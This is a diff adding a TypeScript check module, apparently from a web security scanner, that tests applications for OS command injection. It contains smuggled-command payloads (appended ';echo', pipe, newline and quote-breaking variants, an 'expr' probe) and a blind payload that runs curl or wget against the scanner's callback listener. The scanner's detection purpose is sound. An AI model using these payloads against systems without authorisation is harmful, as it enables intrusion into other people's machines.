@@ -1,0 +1,48 @@
+import { callingBack, isOutOfReach, OUT_OF_REACH } from '../callbacks.ts';
+import type { Check } from '../check.ts';
+import { computing, type Expression, firstEffect } from '../effects.ts';
+import { Injector } from '../injector.ts';
+import { isOpenEnded, proposeInputs } from '../inputs.ts';
+
+// The original value stays in front, so the app's own command keeps its meaning, and what follows becomes words to echo.
+const COMMON: Expression[] = [
+  (original, a, b) => `${original};echo $((${a}*${b})) `,
+  // The value is the whole command, with or without a shell. Adding spares the `*`, which a shell would expand.
+  (_, a, b) => `expr ${a * b - a} + ${a}`,
+];
+const RARER: Expression[] = [
+  (original, a, b) => `${original}';echo $((${a}*${b})) '`,
+  (original, a, b) => `${original}";echo $((${a}*${b})) "`,
+  (original, a, b) => `${original}|echo $((${a}*${b})) `,
+  (original, a, b) => `${original}\necho $((${a}*${b})) `,
+];
+
+export const commandInjection: Check = {
+  id: 'command_injection',
+  cap: 'command_injection',
+  cwe: 78,
+  title: 'Command injection',
+  severity: 'Critical',
+  remediation: 'Run a fixed program with an argument list and no shell.',
+  needs: 'exploit',
+  budget: 20,
+  propose: proposeInputs('command_injection', isOpenEnded),
+  async prove(trial) {
+    const injector = await Injector.of(trial);
+    const blind = ['', "'", '"'].map((quote) =>
+      callingBack(
+        injector,
+        'An injected command called our loopback listener with the marker.',
+        (url, original) => `${original}${quote};curl -s ${url}||wget -qO- ${url};echo ${quote}`,
+      ),
+    );
+    const computed = [...COMMON, ...(trial.suspected ? RARER : [])].map((each) =>
+      computing(injector, 'an injected command', each),
+    );
+    const outcome = await firstEffect([...computed, ...(trial.suspected ? blind : [])]);
+    return (
+      outcome ??
+      (trial.suspected && isOutOfReach(trial) ? OUT_OF_REACH : injector.nothingSeen('No injected command ran.'))
+    );
+  },
+};
